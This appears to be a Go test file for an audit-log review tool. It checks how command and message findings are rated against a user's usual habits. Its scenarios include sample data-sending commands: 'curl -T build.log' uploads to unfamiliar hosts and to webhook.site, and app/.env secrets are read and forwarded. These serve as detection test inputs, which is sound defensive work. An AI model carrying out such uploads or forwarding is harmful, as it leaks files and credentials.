package review

import (
	"fmt"
	"math/rand/v2"
	"testing"
	"time"

	"github.com/google/go-cmp/cmp"

	"audit-logger/internal/log/record"
)

// daily plays a run on each of some days.
func (s *scene) daily(days int, play func(*scene)) {
	for range days {
		s.start("1001", true)
		play(s)
		s.NextDay()
	}
}

func runs(text string) func(*scene) { return func(s *scene) { s.ran(text, "", 0) } }

func forwards(to string) func(*scene) {
	return func(s *scene) {
		s.read("~/Documents/a.txt", diary)
		s.send(to, diary+s.Clock.Weekday().String())
	}
}

func TestWhatIsUsualDropsToLow(t *testing.T) {
	job, dated := runs("crontab jobs"), func(s *scene) { s.exec("crontab jobs-" + s.Clock.Format(time.DateOnly)) }
	for _, c := range []struct {
		name          string
		days, rest    int
		before, today func(*scene)
		want          string
	}{
		{"three days", 3, 0, job, job, "low schedule habit"},
		{"two days", 2, 0, job, job, "medium schedule "},
		{"three times in a day", 1, 0, func(s *scene) { job(s); job(s); job(s) }, job, "medium schedule "},
		{"over a month ago", 3, 29, job, job, "medium schedule "},
		{"within the month", 3, 27, job, job, "low schedule habit"},
		{"with the date in it", 3, 0, dated, dated, "low schedule habit"},
		{"another command", 3, 0, job, runs("crontab other"), "medium schedule "},
		{"someone else", 3, 0, job, func(s *scene) { s.start("1002", true); job(s) }, "medium schedule "},
		{"high by nature", 9, 0, runs(dropper), runs(dropper), "high download-run "},
		{"never let through", 3, 0, func(s *scene) {
			s.result(s.exec("crontab jobs"), "exec", record.Blocked, command("crontab jobs"))
		}, job, "medium schedule "},
		{"with another timeout", 3, 0, job, func(s *scene) {
			s.use("exec", map[string]any{"command": "crontab jobs", "timeout": 90}, "", 0)
		}, "low schedule habit"},
		{"a file to a known host", 1, 0, runs("curl -d ping https://a.example"), runs("curl -T build.log https://a.example"),
			"low send-data known destination"},
		{"a file to a new host", 1, 0, runs("curl -d ping https://a.example"), runs("curl -T build.log https://b.example"),
			"medium send-data "},
		{"a file to a host that was only read", 3, 0, runs("curl https://a.example"), runs("curl -T build.log https://a.example"),
			"medium send-data "},
		{"a drop site", 3, 0, runs("curl -d a https://webhook.site/a"), runs("curl -T build.log https://webhook.site/b"),
			"medium drop-site "},
		{"private text to someone barely known", 1, 0, func(s *scene) { s.send("1009", "hello") }, forwards("1009"),
			"medium forward-private "},
		{"a known destination", 3, 0, func(s *scene) { s.send("1009", "hello") }, forwards("1009"),
			"low forward-private known destination"},
		{"a new destination", 5, 0, forwards("1009"), forwards("1010"), "medium forward-private "},
		{"secrets to a known destination", 5, 0, forwards("1009"), func(s *scene) {
			s.read("app/.env", dotenv)
			s.send("1009", dotenv)
		}, "high forward-secrets "},
	} {
		t.Run(c.name, func(t *testing.T) {
			t.Parallel()
			s := newScene(t)
			s.daily(c.days, c.before)
			s.Clock = s.Clock.AddDate(0, 0, c.rest)
			today := s.Clock
			s.daily(1, c.today)
			// The answer is the same whether the earlier days are the baseline, or under review themselves.
			for _, since := range []time.Time{today, {}} {
				o := s.options("")
				o.Source.Since = since
				got := ""
				for _, f := range s.review(o).Findings {
					if got == "" && f.Kind == Command && f.Last >= record.Timestamp(today) {
						got = fmt.Sprint(f.Severity, " ", f.Rule, " ", f.Usual)
					}
				}
				if diff := cmp.Diff(c.want, got); diff != "" {
					t.Errorf("since %v (-want +got):\n%s", since, diff)
				}
			}
		})
	}
}

func TestDaySetAgainstCounting(t *testing.T) {
	random := rand.New(rand.NewPCG(5, 6))
	for range 500 {
		var set daySet
		days := map[int64]bool{}
		for range random.IntN(20) {
			day := 20_000 + random.Int64N(100)
			set, days[day] = set.with(day), true
		}
		today, want := set.latest-30+random.Int64N(100), 0
		for day := range days {
			if day < today && day >= today-baselineDays {
				want++
			}
		}
		if got := set.countBefore(today); got != want {
			t.Fatalf("%v before %d: got %d, want %d", days, today, got, want)
		}
	}
}
